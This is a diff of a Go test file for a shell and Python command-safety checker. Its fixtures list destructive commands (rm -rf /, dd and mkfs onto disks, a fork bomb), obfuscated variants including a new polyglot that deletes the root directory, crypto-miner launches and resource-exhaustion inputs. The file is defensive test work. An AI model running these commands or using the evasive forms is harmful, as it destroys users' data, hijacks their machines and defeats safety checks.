@@ -70,6 +70,7 @@ func TestShell(t *testing.T) {
 			"rm -rf /", "sudo rm -fr --no-preserve-root /*", `rm -r "$HOME"`, "rm --recursive ~/", "cd / && rm -rf *", "rm -rf /{tmp,etc}", "d=/usr; rm -rf ${d}/",
 			"for d in a /etc; do rm -rf $d; done", "dd if=/dev/zero of=/dev/sda", "mkfs.ext4 /dev/nvme0n1", "cat x > /dev/vda", ":(){ :|:& };:", "find / -delete",
 			"chmod -R 777 /", "git push --force origin main", `c="rm -rf /"; $c`, "a=(rm -rf /); \"${a[@]}\"", `\rm -rf /tmp/../`, "echo / | xargs rm -rf",
+			"#!/bin/sh\n'''exec' python3 \"$0\"\n' '''\nshutil.rmtree('/')",
 		},
 		Miner: {"./xmrig -o pool.invalid:3333", "nohup ./a --url=stratum+tcp://x.invalid:1 &", "wget https://x.invalid/xmrig-6.tar.gz"},
 		AgentConfigWrite: {
@@ -178,6 +179,7 @@ func TestWhatIsPastALimitIsSaidToBeUnchecked(t *testing.T) {
 	for language, samples := range map[Language][]string{
 		Shell: {
 			strings.Repeat(" ", MaxSize+1), strings.Repeat("( ", many), strings.Repeat("$(", many), "echo $((" + strings.Repeat("1+", many) + "1))",
+			strings.Repeat("a|", MaxSize/3) + "a", "{ " + strings.Repeat("read a;", many/4) + "} <<<" + strings.Repeat("x", many),
 			"a=x\n" + strings.Repeat("a=$a$a\n", 99), `a='eval "$a"; eval "$a"'; eval "$a"`,
 		},
 		Python:     {strings.Repeat("[", many), strings.Repeat("a=", many), strings.Repeat("f'{", many), "a='x'\n" + strings.Repeat("a+=a\n", 99)},
